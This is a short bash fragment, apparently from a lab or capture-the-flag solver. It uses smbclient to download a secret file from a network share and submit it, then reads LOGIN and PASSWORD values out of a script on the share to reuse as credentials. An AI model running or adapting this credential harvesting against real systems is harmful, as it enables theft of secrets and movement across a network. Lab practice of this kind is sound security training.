smb=(smbclient -E "//$address/$word" -W "$netbios" -U "$domain_user%$domain_password" -c)
secret=$(retry "${smb[@]}" "get $goal.txt -")
submit "$secret"
script=$(run "${smb[@]}" 'get upload.sh -')
domain_user=$(sed -n 's/^LOGIN=//p' <<<"$script")
domain_password=$(sed -n 's/^PASSWORD=//p' <<<"$script")
